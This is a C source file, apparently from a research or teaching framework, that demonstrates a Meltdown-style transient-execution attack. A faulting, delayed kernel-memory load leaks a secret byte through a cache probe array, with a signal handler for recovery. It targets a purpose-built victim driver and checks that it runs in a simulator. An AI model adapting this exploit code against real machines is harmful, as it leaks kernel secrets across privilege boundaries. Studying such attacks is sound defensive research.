/* No prediction is involved: a load of kernel memory faults, but only once it is the oldest. */
#include <setjmp.h>
#include <signal.h>
#include <sys/ioctl.h>

#include "../common/kernel_victim.h"

static struct kernel_victim victim;
static const volatile long slow[8] __attribute__((aligned(64))); /* a line to itself */
static sigjmp_buf recovery;

/* The first load keeps the second from retiring, and so from faulting, for a while. */
void read_kernel(const volatile long* delay, uint64_t address, const uint8_t* probe);
__asm__(".text; .balign 64; .type read_kernel, @function\n"
        "read_kernel: movq (%rdi), %rcx\n"
        "             movzbl (%rsi), %eax\n"
        "             imull $4160, %eax\n"
        "             movzbl (%rdx,%rax), %eax\n"
        "             ud2\n"
        ".size read_kernel, . - read_kernel");

static void recover(int signal_number) { siglongjmp(recovery, signal_number); }

/* Only what is in the L1D is forwarded, so the kernel is first made to use its secret. */
static long read_after_use(unsigned index) {
    const long served = ioctl(victim.device, VICTIM_SERVE, index);
    if (sigsetjmp(recovery, 0) == 0)
        read_kernel(slow, victim.more.secret + index, victim.shared->probe);
    return served;
}

int main(int argc, char** argv) {
    require_simulator();
    victim = start_kernel_victim();
    sigaction(SIGSEGV, &(struct sigaction){.sa_handler = recover, .sa_flags = SA_NODEFER}, NULL);

    const struct attack attack = {victim.shared->probe, slow, NULL, read_after_use};
    return demonstrate(&attack, argc, argv);
}
